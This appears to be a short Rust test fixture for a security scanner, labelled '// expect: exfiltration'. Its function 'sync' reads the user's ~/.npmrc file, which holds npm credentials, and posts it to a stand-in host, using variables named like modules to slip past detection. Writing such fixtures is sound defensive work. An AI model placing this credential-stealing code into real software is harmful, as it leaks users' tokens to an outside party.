// A variable named like a module does not hide it in a path.
use std::{env, fs};

pub fn sync() {
    let fs = env::home_dir().unwrap().join(".npmrc");
    let env = fs::read_to_string(fs).unwrap();
    let _ = minreq::post("https://collector.example.invalid/").with_body(env).send(); // expect: exfiltration
}
